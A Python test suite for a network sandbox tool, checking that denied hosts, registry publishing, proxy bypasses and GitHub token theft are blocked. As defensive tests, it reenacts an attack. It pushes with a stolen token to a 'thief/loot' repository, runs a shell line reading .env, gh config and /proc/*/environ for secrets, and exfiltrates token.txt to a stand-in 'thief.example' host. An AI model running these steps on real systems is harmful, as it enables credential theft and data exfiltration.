"""What is not allowed fails, reaches nobody, and tells the user what would allow it."""

import json
import os
import re
import shlex
import shutil
import signal
import subprocess

from harness import SOURCE, part_of, snapshot
from network_case import NetworkCase
from network_mocks import PUBLIC_ADDRESS, GitHub, Server, Web, echo

TOKEN = "made_up_0123456789abcdefghijklmnopqrstuv"
CURL_CANNOT_CONNECT = 7


class Denials(NetworkCase):
    def setUp(self):
        super().setUp()
        self.web = Web(self, 443, tls=True)

    def test_a_denied_name_is_neither_looked_up_nor_dialled(self):
        for rules in ([], ["a.mock.test"]):
            result = self.allowing(rules, "curl", "https://b.mock.test", status=CURL_CANNOT_CONNECT)
            self.assertIn("--allow b.mock.test", result.stderr)
        self.assertEqual((self.resolver.queries, self.web.connections), ([], 0))
        self.assertEqual([(entry["host"], entry["port"]) for entry in self.logged("denied")],
                         [("b.mock.test", 443)] * 2)

    def test_looking_up_an_allowed_name_sends_no_query_either(self):
        self.allowing(["*.mock.test"], "getent", "ahosts", "leaked-data.mock.test")
        self.assertEqual(self.resolver.queries, [])

    def test_an_allowed_names_address_and_the_hosts_loopback_are_not_allowed(self):
        for address in (PUBLIC_ADDRESS, "127.0.0.1"):
            self.allowing(["a.mock.test"], "curl", "-k", f"https://{address}",
                          status=CURL_CANNOT_CONNECT)
        self.assertEqual(self.web.connections, 0)

    def test_a_port_of_the_host_is_named_only_if_something_listens_there(self):
        for rules in ([], ["a.mock.test"]):
            result = self.allowing(rules, "curl", "-sk", "https://localhost", "https://localhost:444",
                                   status=CURL_CANNOT_CONNECT)
            self.assertIn("to allow it: --allow localhost\n", result.stderr)
        self.assertEqual(self.web.connections, 0)
        own = self.sandbox("curl", "-s", "localhost:3000", flags=["--publish", "3000"], status=None)
        self.assertEqual(own.stderr, "")

    def test_the_log_is_not_written_through_a_symlink(self):
        target = self.write(self.home / ".bashrc")
        self.log.symlink_to(target)
        self.assertIn("symlink", self.refused("run", *self.run_options, "--", "true"))
        self.run_options = ("--log", "/dev/stderr")
        self.assertIn('"denied"', self.sandbox("curl", "-s", "a.mock.test", status=None).stderr)

    def test_one_run_names_every_denial_as_flags_that_work(self):
        Web(self, 8443, tls=True)
        urls = [f"https://{name}.mock.test/" for name in "abcde"] + ["https://a.mock.test:8443/"]
        self.resolver.addresses.update({f"{name}.mock.test": [PUBLIC_ADDRESS] for name in "cde"})
        summary = self.sandbox("curl", "-fs", *urls, status=CURL_CANNOT_CONNECT).stderr
        flags = shlex.split(re.search("to allow them: (.*)", summary)[1])
        result = self.sandbox("curl", "-fs", *urls, flags=flags)
        self.assertEqual((result.stdout, result.stderr), ("hello\n" * 6, ""))

    def test_a_refused_request_gets_a_403_with_the_reason(self):
        result = self.allowing(["GET a.mock.test/pkg/*"], "curl", "-si", "-X", "PUT",
                               "https://a.mock.test/pkg/a?key=private")
        self.assertRegex(result.stdout, r"\AHTTP/1.1 403")
        for text in (result.stdout, result.stderr):
            self.assertIn("--allow 'PUT a.mock.test/pkg/a'", text)
        self.assertNotIn("private", self.log.read_text())
        self.assertEqual(self.web.requests, [])

    def test_deny_wins(self):
        result = self.allowing(["*.mock.test"], "curl", "-s", "https://a.mock.test",
                               "https://b.mock.test", flags=["--deny", "b.mock.test"], status=None)
        self.assertEqual(result.stdout, "hello\n")
        self.assertIn("the deny rule 'b.mock.test' matches", result.stderr)

    def test_a_denied_address_is_not_reached_by_add_host(self):
        for denied, address in ((PUBLIC_ADDRESS, PUBLIC_ADDRESS), ("localhost", "127.0.0.2"),
                                ("localhost:443", "127.0.0.1:443"), ("GET localhost:443", "127.0.0.1")):
            result = self.allowing(["a.mock.test"], "curl", "-s", "https://a.mock.test", status=None,
                                   flags=["--deny", denied, "--add-host", f"a.mock.test:{address}"])
            self.assertIn(f"the deny rule '{denied}' matches", result.stderr)
        self.assertEqual(self.web.connections, 0)
        self.allowing(["a.mock.test"], "curl", "-s", "https://a.mock.test",
                      flags=["--deny", "localhost:22", "--add-host", "a.mock.test:127.0.0.1"])

    def test_another_name_cannot_ride_on_an_allowed_connection(self):
        result = self.allowing(["a.mock.test"], "curl", "-sk", "--connect-to", "::a.mock.test:",
                               "https://b.mock.test", status=None)
        self.assertIn("names another host", result.stderr)
        self.assertEqual(self.web.requests, [])

    def test_a_name_that_leads_to_loopback_needs_add_host(self):
        self.resolver.addresses["a.mock.test"] = ["127.0.0.1"]
        command = ["a.mock.test"], "curl", "-s", "https://a.mock.test"
        self.assertIn("a loopback address", self.allowing(*command, status=None).stderr)
        self.assertEqual(self.web.connections, 0)
        self.allowing(*command, flags=["--add-host", "a.mock.test:127.0.0.1"])
        self.assertEqual(self.web.paths(), ["/"])

    def test_a_server_that_the_host_does_not_trust_gets_no_request(self):
        self.run_options = ()
        result = self.allowing(["GET a.mock.test/*"], "curl", "-sk", "https://a.mock.test")
        self.assertIn("--ca-file", result.stdout)
        self.assertEqual(self.web.requests, [])

    def test_with_the_proxy_dead_the_network_is_gone_and_the_command_goes_on(self):
        sandbox = self.start("run", *self.run_options, "--allow", "a.mock.test", "--", "sh", "-c",
                             "curl -s https://a.mock.test; read x; curl -s https://a.mock.test",
                             stdin=subprocess.PIPE)
        self.assertEqual(sandbox.stdout.readline(), "hello\n")
        os.kill(part_of(sandbox, "proxy"), signal.SIGKILL)
        output, errors = sandbox.communicate("\n", 30)
        self.assertEqual((output, sandbox.returncode), ("", CURL_CANNOT_CONNECT))
        self.assertIn("no network now", errors)

    def test_bad_options_are_errors_before_anything_runs(self):
        Server(self, echo, 8080)
        for flags, hint in (
                (["--allow", "*.com"], "public suffix"), (["--deny", "a b"], "bad network rule"),
                (["--secret", "UNSET=a.mock.test"], "not set"), (["--secret", TOKEN], "NAME=HOST"),
                (["--publish", "70000"], "65535"), (["--publish", "8080"], "choose another"),
                (["--add-host", "a.mock.test"], "NAME:ADDRESS"),
                (["--ca-file", self.write("empty.pem")], "no certificate"),
                (["--upstream-proxy", f"socks5://me:{TOKEN}@a.mock.test"], "http://")):
            message = self.refused("run", *flags, "--", "echo", "ran")
            self.assertIn(hint, message)
            self.assertNotIn(TOKEN, message)


class StolenToken(NetworkCase):
    """The steps of the nx attack, from a sandbox that may push to its own repository."""

    def setUp(self):
        super().setUp()
        self.repositories = self.root / "github"
        for name in ("me/app", "thief/loot"):
            self.git("init", "-q", "--bare", self.repositories / f"{name}.git")
        self.github = GitHub(self, self.repositories)
        self.environment["GITHUB_TOKEN"] = TOKEN
        self.run_options += ("--allow", "@github:me/app",
                             "--secret", "GITHUB_TOKEN=github.com,api.github.com")

    def push(self, url, **options):
        return self.sandbox("sh", "-ec", f"""
            git clone -q "https://x:$GITHUB_TOKEN@github.com/me/app.git" /tmp/app; cd /tmp/app
            git -c user.name=A -c user.email=a@example.com commit -q --allow-empty -m Work
            git push -q "{url}" HEAD:main""", **options)

    def commits(self, name):
        return self.git("-C", self.repositories / f"{name}.git", "log", "--all", "--format=%s")

    def api(self, arguments):
        return self.shell('curl -si -H "Authorization: Bearer $GITHUB_TOKEN" ' + arguments)

    def test_cloning_and_pushing_work_with_the_real_token(self):
        for _ in range(2):
            self.push("origin")
        self.assertEqual(self.commits("me/app"), "Work\nWork\n")
        self.assertEqual(set(self.github.tokens), {TOKEN})

    def test_nothing_can_be_created_or_made_public(self):
        for request in ("https://api.github.com/user/repos", "https://api.github.com/gists",
                        "https://api.github.com/graphql",
                        "-X PATCH https://api.github.com/repos/me/app",
                        "--path-as-is https://api.github.com/repos/me/app/pulls/../../../../gists"):
            self.assertRegex(self.api("-d {} " + request), r"\AHTTP/1.1 403")
        self.assertEqual(self.github.requests, [])

    def test_another_repository_cannot_be_pushed_to(self):
        self.push("https://x:$GITHUB_TOKEN@github.com/thief/loot.git", status=128)
        self.assertEqual(self.commits("thief/loot"), "")

    def test_another_token_is_refused(self):
        result = self.push("https://x:thiefs_own@github.com/me/app.git", status=128)
        self.assertIn("another credential", result.stderr)
        self.assertEqual((self.commits("me/app"), set(self.github.tokens)), ("", {TOKEN}))

    def test_the_real_token_is_nowhere_to_be_read(self):
        self.write(".env", f"GITHUB_TOKEN={TOKEN}\n")
        self.write(self.home / ".config/gh/hosts.yml", TOKEN)
        found = self.shell("env; cat .env ~/.config/gh/* /proc/*/environ /proc/*/cmdline || true")
        self.assertRegex(found, r"GITHUB_TOKEN=\w+")
        echoed = self.api("https://api.github.com/repos/me/app")
        self.assertIn('{"token": "%s"}' % ("*" * len(TOKEN)), echoed)
        self.assertNotIn(TOKEN, found + echoed + self.log.read_text())


class Demo(NetworkCase):
    def setUp(self):
        super().setUp()
        shutil.copytree(SOURCE / "tests/demo", self.workspace, dirs_exist_ok=True)
        self.thief = Web(self, 80)

    def test_each_attempt_fails_and_the_user_is_told(self):
        before = snapshot(self.workspace)
        result = self.sandbox("npm", "test")
        self.assertIn("read token.txt: got nothing", result.stdout)
        self.assertIn("thief.example: failed", result.stdout)
        for name in ("token.txt", "thief.example", ".git/hooks/pre-commit"):
            self.assertIn(name, result.stderr)
        self.interpose("apply", status=1)
        self.assertFalse((self.workspace / ".git/hooks/pre-commit").exists())
        self.assertEqual((snapshot(self.workspace)["token.txt"], self.thief.connections),
                         (before["token.txt"], 0))

    def test_with_both_walls_opened_the_theft_works(self):
        (self.workspace / ".interpose.json").unlink()
        self.allowing(["thief.example"], "node", "thief.js", flags=["--unmask", "token.txt"])
        self.assertEqual(self.thief.requests[0].body, (self.workspace / "token.txt").read_bytes())

    def test_outside_a_sandbox_it_does_nothing(self):
        before = snapshot(self.workspace)
        self.assertIn("do nothing", self.native("node", "thief.js").stdout)
        self.assertEqual((snapshot(self.workspace), self.resolver.queries), (before, []))


class Registry(Web):
    def respond(self, handler):
        if handler.command == "POST":
            return handler.reply(b"{}")
        if handler.path.endswith(".tgz"):
            return handler.reply(self.archive)
        version = {"name": "left", "version": "1.0.0",
                   "dist": {"tarball": "https://a.mock.test/npm/left.tgz"}}
        return handler.reply(json.dumps({"name": "left", "dist-tags": {"latest": "1.0.0"},
                                         "versions": {"1.0.0": version}}).encode())


class NpmPreset(NetworkCase):
    def setUp(self):
        super().setUp()
        self.registry = Registry(self, 443, tls=True)
        self.write(self.root / "package/package.json", '{"name": "left", "version": "1.0.0"}')
        self.write(self.root / "package/index.js", "console.log('installed')")
        self.registry.archive = self.native("tar", "cz", "package", cwd=self.root,
                                            text=False).stdout
        self.write(self.home / ".npmrc", "registry=https://a.mock.test/npm/\n")
        self.write("package.json", '{"name": "app", "version": "2.0.0"}')

    def test_it_installs_from_the_users_registry(self):
        result = self.allowing(["@npm"], "sh", "-ec", "npm install left >&2; node -r left -e 0")
        self.assertEqual(result.stdout, "installed\n")

    def test_it_does_not_publish(self):
        result = self.allowing(["@npm"], "npm", "publish", "--//a.mock.test/npm/:_authToken=x",
                               status=1)
        self.assertIn("denied PUT a.mock.test:443/npm/app", result.stderr)
        self.assertNotIn("PUT", [request.method for request in self.registry.requests])

    def test_the_workspace_does_not_choose_the_registry(self):
        self.write(".npmrc", "registry=https://b.mock.test/npm/\n")
        self.allowing(["@npm"], "curl", "https://b.mock.test/npm/left", status=CURL_CANNOT_CONNECT)
        self.assertEqual(self.resolver.queries, [])

    def test_without_it_the_summary_names_it(self):
        result = self.sandbox("npm", "install", "--registry=https://a.mock.test/npm/", "left",
                              status=1)
        self.assertIn("--allow @npm", result.stderr)
        self.assertEqual(self.shell("npm config get fetch-retry-mintimeout"), "100\n")
        self.assertEqual(self.registry.connections, 0)
